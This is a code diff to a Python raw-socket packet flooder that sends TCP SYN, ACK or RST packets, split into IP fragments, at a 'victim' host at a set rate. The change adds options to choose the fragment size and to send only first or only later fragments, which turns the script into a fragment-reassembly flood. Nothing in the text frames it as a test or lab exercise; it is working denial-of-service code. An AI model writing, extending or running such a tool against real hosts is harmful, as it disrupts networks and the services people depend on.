@@ -12,7 +12,7 @@ import time
 
 FLAGS = {"syn": 0x02, "synack": 0x12, "ack": 0x10, "rst": 0x04}
 OPTIONS = bytes.fromhex("020405b40402080a000000010000000001030307")  # as Linux sends with a SYN
-FRAGMENT = 1480
+PIECES = {"all": slice(None), "first": slice(1), "later": slice(1, None)}
 
 
 def checksum(data):
@@ -33,7 +33,20 @@ def transport(kind, addresses, source_port, port, size, options):
     return 6, head + struct.pack("!H2x", total) + extra
 
 
-def flood(kind, sources, target, ports, source_ports, sizes, count, rate, options=False):
+def flood(
+    kind,
+    sources,
+    target,
+    ports,
+    source_ports,
+    sizes,
+    count,
+    rate,
+    options=False,
+    fragment=1480,
+    pieces="all",
+):
+    """`count` and `rate` are of datagrams. Of the fragments of each, only `pieces` are sent."""
     for source in sources:  # binding fails for an address that is not this host's
         with socket.socket() as proof:
             proof.bind((source, 0))
@@ -45,10 +58,10 @@ def flood(kind, sources, target, ports, source_ports, sizes, count, rate, option
         addresses = socket.inet_aton(random.choice(sources)) + socket.inet_aton(victim)
         source_port, port, size = (random.randint(*span) for span in (source_ports, ports, sizes))
         protocol, body = transport(kind, addresses, source_port, port, size, options)
-        for start in range(0, len(body), FRAGMENT):
-            piece = start // 8 | 0x2000 * (start + FRAGMENT < len(body))
+        for start in range(0, len(body), fragment)[PIECES[pieces]]:
+            piece = start // 8 | 0x2000 * (start + fragment < len(body))
             header = struct.pack("!B3xHHBB2x", 0x45, sent % 0xFFFF + 1, piece, 64, protocol)
-            wire.sendto(header + addresses + body[start : start + FRAGMENT], (victim, 0))
+            wire.sendto(header + addresses + body[start : start + fragment], (victim, 0))
         if (early := began + sent / rate - time.monotonic()) > 0.002:
             time.sleep(early)
 
